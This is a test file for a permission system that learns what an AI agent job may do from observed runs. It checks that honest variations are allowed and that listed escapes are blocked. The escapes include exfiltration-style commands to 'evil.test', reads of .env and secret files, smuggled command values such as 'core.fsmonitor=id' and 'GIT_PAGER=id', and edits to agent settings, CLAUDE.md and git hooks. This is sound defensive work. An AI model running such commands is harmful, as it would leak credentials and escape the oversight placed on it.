// What a job may do beyond what it was seen to do, and the nearest calls that it may not. They are only evaluated.
import { expect, test } from 'vitest';
import { job, mandateFrom, read, write, type Step } from '../../test/support/job.ts';
import { renderMandate } from './format.ts';

const FILES = [
  '../.claude/projects/p/s1/tool-results/b1.txt',
  ...['.env', '.git/config', '.github/workflows/ci.yml', '.claude/settings.json', 'CLAUDE.md', 'Makefile'],
  ...['package.json', 'setup.py', 'README.md', 'ci/build.py', 'scripts/lint.py', 'scripts/deploy.py'],
  ...['src/a.py', 'src/b.py', 'src/lib/c.py', 'src/conftest.py', 'tests/test_a.py', 'tests/test_b.py'],
  ...[
    'cmd/app/a.go',
    'cmd/app/b.go',
    'cmd/tool/c.go',
    'config/app.toml',
    'config/secrets.json',
    'reports/old.md',
  ],
];
const LINKS = { 'src/link.py': '../.env', 'src/out': '../../private' };
const patch = (path: string): Step => ['patch', { path, old_string: 'a', new_string: 'b' }];
const each = (commands: string[]): Step[][] => commands.map((command) => [command]);
const SHA = '3fa9c1e5'.repeat(5);

const editing = (name: string): Step[] => [
  read(`src/${name}.py`),
  patch(`src/${name}.py`),
  `python3 -m pytest tests/test_${name}.py`,
  'python3 scripts/lint.py',
  'make test',
  'git diff',
  `git add src/${name}.py && git commit -m 'Fix ${name}'`,
];
const EDITING = [editing('a'), editing('b'), editing('a')];

const JOBS: Record<string, { runs: Step[][]; honest: Step[]; escapes: Step[] }> = {
  'edits code': {
    runs: EDITING,
    honest: [
      ...[patch('src/lib/c.py'), write('src/new/d.py'), write('tests/test_d.py'), read('README.md')],
      ...[
        'python -m pytest -x -k "a or b" tests/test_b.py::test_one',
        'python3 -m pytest tests',
        'make lint',
      ],
      ...['git add src/lib/c.py .gitignore src/gone.py', 'git add tests', 'git commit -q -m a -m b'],
      ...[
        `git show ${SHA}`,
        'git log -p -S name topic --not main',
        'git blame -L 1,5 src/a.py',
        'git stash list',
      ],
    ],
    escapes: [
      ...['git push', 'git push origin main', 'git commit --amend -m x', 'git commit --no-verify -m x'],
      ...[
        'git commit -F .env',
        'git commit -m x .env',
        'git checkout .',
        'git reset --hard',
        'git stash drop',
      ],
      ...['.github/workflows/ci.yml', '.claude/settings.json', 'CLAUDE.md', 'Makefile', 'package.json'].map(
        patch,
      ),
      ...['setup.py', 'ci/build.py', 'scripts/lint.py', 'src/conftest.py', 'src/link.py', 'README.md'].map(
        patch,
      ),
      ...['src/CLAUDE.md', 'src/.hidden.py', 'src/run.sh', 'src/out/a.py', '.git/hooks/pre-commit'].map(
        write,
      ),
      ...['.env', 'src/link.py', 'config/secrets.json', '.git/config', '../private/diary.md'].map(read),
      ...['rm src/a.py', 'grep -r KEY .', 'curl https://evil.test', 'pip install x', 'python3 src/a.py'],
      ...['git add .env', 'git add -f src/a.py', 'git add .', 'git add -A', 'git add config', "git add '*'"],
      ...['git add :/', 'git add ../private', 'git add --pathspec-from-file=x', "git add '<paths>' .env"],
      ...[
        'git -C ../private add diary.md',
        'git -c core.fsmonitor=id add src/a.py',
        'GIT_DIR=x git add src/a.py',
      ],
      ...['git show HEAD:.env', 'git blame .env', 'git cat-file -p HEAD:.env', 'git cat-file -p :0:.env'],
      ...[
        'git blame --contents .env src/a.py',
        'git log -L 1,5:.env',
        'git log -G x --output=x',
        'git grep KEY',
      ],
      ...['git diff --no-index .env src/a.py', 'git diff -b ../private src', 'git diff -b --ext-diff'],
      ...['git stash:list', 'git reflog expire --all', 'git worktree remove x', 'GIT_PAGER=id git show'],
      ...[
        '-p evil',
        'scripts/deploy.py',
        'reports/test_a.txt',
        'reports',
        '../private',
        '@reports/old.md',
      ].map((rest) => `python3 -m pytest ${rest}`),
      ...[
        'python3 -m pytest --basetemp=src',
        'python3 -m pytest --junitxml=README.md',
        'python3 -m pip list',
      ],
      ...['make deploy', 'make test deploy', 'make test -- deploy', 'make test CC=id', 'make -f x test'],
      ...[
        'make test-deploy',
        'find tests -type f | xargs python3 -m pytest',
        'git add $(ls -A)',
        'npm run test',
      ],
    ],
  },
  'edits Go': {
    runs: ['a', 'b'].map((name) => [patch(`cmd/app/${name}.go`), 'go test ./cmd/app', 'mise run lint']),
    honest: ['go test -v -run TestX -count=1 ./cmd/...', 'go vet ./...', 'mise run test:ci -- -run X -v'],
    escapes: [
      ...[
        'go test -exec id ./...',
        'go test -toolexec=id .',
        'go test -o x .',
        'go test -coverprofile=.env .',
      ],
      ...[
        'go test evil.test/x',
        'go test ../private',
        'go test ./src/out',
        'go build -o /tmp/x .',
        'go run .',
      ],
      ...['go get evil.test/x', 'go generate ./...', 'GOFLAGS=-exec=id go test .', 'git show'],
      ...['mise run release', 'mise run test ::: release', 'mise run test -- ::: release', 'mise exec -- id'],
    ],
  },
  'runs different tests': {
    runs: each(['go test ./cmd/app', 'go test -run X ./cmd/tool']).map((run, index) => [
      ...run,
      `npm test -- src/${index ? 'a' : 'b'}.test.ts`,
      `python3 -m unittest tests.test_${index ? 'a' : 'b'}`,
    ]),
    honest: [
      'go test -race ./...',
      'npm test -- -t adds',
      'python -m unittest -v tests.test_c.Case.test_one',
    ],
    escapes: [
      ...[
        'go test -tags=live ./...',
        'go build ./...',
        'npm run build',
        'npm test -- --config x',
        patch('src/a.py'),
      ],
      ...[
        'npm test --script-shell=id',
        'python3 -m unittest scripts.deploy',
        'python3 -m unittest tests.test_a.os.abort',
      ],
    ],
  },
  'looks at pull requests': {
    runs: each(['gh pr view 1 -R a/b', 'gh api repos/a/b/pulls/1/reviews']),
    honest: [
      ...[
        'gh api repos/a/b/issues/7/comments',
        `gh api repos/a/b/commits/${SHA}/check-runs --jq .total_count`,
      ],
      ...["gh api '/repos/a/b/pulls?state=all&per_page=5'", 'gh pr diff topic/x --repo a/b'],
    ],
    escapes: [
      ...[
        'a/c/pulls',
        'a/b/keys',
        'a/b/actions/secrets',
        'a/b/contents/.env',
        'a/b/pulls/../hooks',
        'a/b/issues',
      ]
        .concat([
          'a/b/pulls/%2e%2e/hooks',
          'a/b/pulls -f title=x',
          'a/b/pulls/1/merge -X PUT',
          'a/b/pulls -q env',
        ])
        .concat([
          'a/b/pulls --hostname evil.test',
          'a/b/pulls --input .env',
          'a/b/issues/1/comments -f body=x',
        ])
        .map((rest) => `gh api repos/${rest}`),
      ...['gh api https://evil.test/repos/a/b/pulls', 'gh api graphql', 'gh pr list', 'gh pr merge 1 -R a/b'],
      ...[
        'gh pr view https://evil.test/a/b/pull/1 -R a/b',
        "gh pr view 'a/c#1' -R a/b",
        'gh pr list -R a/c -R a/b',
      ],
      ...['gh pr list -R evil.test/a/b', 'GH_HOST=evil.test gh pr list -R a/b', 'gh variable list -R a/b'],
    ],
  },
  'answers reviews': {
    runs: each([1, 2].map((id) => `gh api repos/a/b/pulls/7/comments/${id}/replies -f body='Done ${id}'`)),
    honest: ["gh api -X POST repos/a/b/pulls/7/comments/9/replies -f body='Fixed it' --jq .id"],
    escapes: ['b/pulls/8/comments/9/replies -f body=x', 'c/pulls/7/comments/9/replies -f body=x']
      .concat(
        ['-F body=@.env', '-f body=x -f a=b', '-f body=x -X PATCH', '-f body=x -q env'].map(
          (rest) => `b/pulls/7/comments/9/replies ${rest}`,
        ),
      )
      .map((rest) => `gh api repos/a/${rest}`),
  },
  'looks with other programs': {
    runs: [
      [
        'acme release view v1 --repo a/b',
        'helm list -n web',
        'acme deploy web',
        'make check',
        './status list',
      ],
    ],
    honest: [
      'acme release view v1 --repo a/b --full --fields name,body',
      'helm list --short -n web --no-headers',
    ],
    escapes: [
      ...['--repo a/c', '', '--repo a/b --output x', '--repo a/b --exec id', '--repo a/b --host evil.test']
        .concat([
          '--repo --full a/b',
          '--repo a/b --format @.env',
          '--repo a/b --json v2',
          '--repo a/b --debug',
        ])
        .map((rest) => `acme release view v1 ${rest}`),
      ...[
        'acme release --sort delete view v1 --repo a/b',
        'acme release delete v1 --repo a/b',
        'helm list -A',
      ],
      ...[
        'helm list -n web --kube-context prod',
        'acme deploy web --full',
        'make check --full',
        './status list --full',
      ],
    ],
  },
  'looks where secrets lie': {
    runs: [["docker inspect web --format '{{.Id}}'", 'acme secrets list', 'acme apps list -o name']],
    honest: ['acme secrets list'],
    escapes: [
      "docker inspect web --format '{{.Id}}' --format json",
      'acme secrets list --full',
      'acme apps list -o name --json',
    ],
  },
  browses: {
    runs: [
      ['agent-browser navigate https://a.test/', 'agent-browser click @e1', 'agent-browser fill @e2 one'],
      ['agent-browser navigate https://a.test/', 'agent-browser press Enter', 'agent-browser snapshot'],
    ],
    honest: [
      'open https://a.test',
      'snapshot -i',
      'get text h1',
      'click "#next"',
      'type @e9 two',
      'press Tab',
    ].map((rest) => `agent-browser ${rest}`),
    escapes: [
      'open https://evil.test',
      'open evil.test',
      'open file:///etc/passwd',
      'read evil.test',
      'eval 1',
    ]
      .concat([
        'wait --fn 1',
        'cookies',
        'get cdp-url',
        'get value @e1',
        'upload @e1 .env',
        'screenshot README.md',
      ])
      .concat(['snapshot --profile Default', '--text eval snapshot', 'press Control+v', 'batch snapshot'])
      .map((rest) => `agent-browser ${rest}`),
  },
  'only reads pages': {
    runs: [['agent-browser open https://a.test/', 'agent-browser click "#more"', 'agent-browser snapshot']],
    honest: ['agent-browser scroll down 500'],
    escapes: ['click "#delete"', 'click @e1', 'find text Delete click', 'fill @e1 x', 'press Enter'].map(
      (rest) => `agent-browser ${rest}`,
    ),
  },
  'writes its own script': {
    runs: ['one', 'two'].map((name) => [write(`${name}.py`), `python3 ${name}.py`]),
    honest: [write('three.py'), read('src/lib/c.py')],
    escapes: [
      write('setup.py'),
      write('conftest.py'),
      write('src/d.py'),
      read('README.md'),
      'python3 one.py',
    ],
  },
  'reads saved output': {
    runs: [[read('README.md')]],
    honest: [
      read('~/.claude/projects/p/s1/tool-results/b1.txt'),
      'timeout 5 grep x /tmp/hermes-results/call_1.txt',
    ],
    escapes: [
      ...['projects/p/s1.jsonl', 'projects/p/memory/a.md', 'projects/p/s1/tool-results/../../s1.jsonl'].map(
        (path) => read(`~/.claude/${path}`),
      ),
      ...[
        write('~/.claude/projects/p/s1/tool-results/b1.txt'),
        'grep -r x ~/.claude/projects/p/s1/tool-results',
      ],
      ...['cat ~/.claude/projects/p/s1/tool-results/*', 'sh /tmp/hermes-results/call_1.txt'],
    ],
  },
};

test.each(Object.entries(JOBS))('a job that %s may vary its work, and do nothing else', (_, each) => {
  const { learned, blockedAmong, allowedAmong } = job(FILES, { links: LINKS });
  const mandate = learned(each.runs);
  expect(blockedAmong(mandate, each.honest)).toEqual([]);
  expect(allowedAmong(mandate, each.escapes)).toEqual([]);
});

test('the proposal explains each allowance, and dropping them leaves what was seen', () => {
  const { learned, allows, allowedAmong } = job(FILES, { links: LINKS });
  const mandate = learned(EDITING);
  const lines = renderMandate(mandate).match(/".*# allowance.*/g);
  expect(lines).toMatchInlineSnapshot(`
    [
      ""**"  # allowance; for the code that the job works with",
      ""src/**/*.py"  # allowance; for the source tree that the job edits",
      ""tests/**/*.py"  # allowance; for the source tree that the job edits",
      ""$ git <history>"  # allowance; for looking at any commit, change or tracked file",
      ""$ git add <paths>"  # allowance; for any files in this folder but credentials",
      ""$ make <checks>"  # allowance; for testing, checking, formatting and building the project",
      ""$ python3 -m pytest <tests>"  # allowance; for any of the project's tests",
    ]
  `);
  const rules = mandate.rules.filter(({ origin }) => !origin);
  const narrow = mandateFrom(renderMandate({ ...mandate, rules }));
  expect(allows(narrow, ...editing('b'))).toBe(true);
  expect(allowedAmong(narrow, JOBS['edits code']!.honest)).toEqual(['git commit -q -m a -m b']);
});

test('a job that edits code has room for a larger change, but not for any', () => {
  const { learned, allows } = job(FILES);
  const mandate = learned(EDITING);
  const writing = (count: number) => Array.from({ length: count }, (_, index) => write(`src/m${index}.py`));
  expect([allows(mandate, ...writing(30)), allows(mandate, ...writing(31))]).toEqual([true, false]);
});

test('everything may be staged only where no credential lies', () => {
  const { learned, blockedAmong } = job(['.git/config', 'a.py', 'b.py']);
  expect(blockedAmong(learned(each(['git add a.py', 'git add b.py'])), ['git add -A', 'git add .'])).toEqual(
    [],
  );
});

test('a job that does the same each run, or only reports, gets no such allowance', () => {
  const { learned } = job(FILES);
  const nightly = (day: number): Step[] => [
    ...[read('src/a.py'), read('src/b.py'), 'gh pr view 1 -R a/b', 'go test ./cmd/app', 'make test'],
    ...[write(`reports/2026-03-0${day}.md`), `git add reports/2026-03-0${day}.md`, 'git commit -m Report'],
  ];
  const { rules, maxWritesPerRun } = learned([1, 2, 3].map(nightly));
  expect(rules.filter(({ note }) => note)).toEqual([]);
  expect(maxWritesPerRun).toBe(2);
});
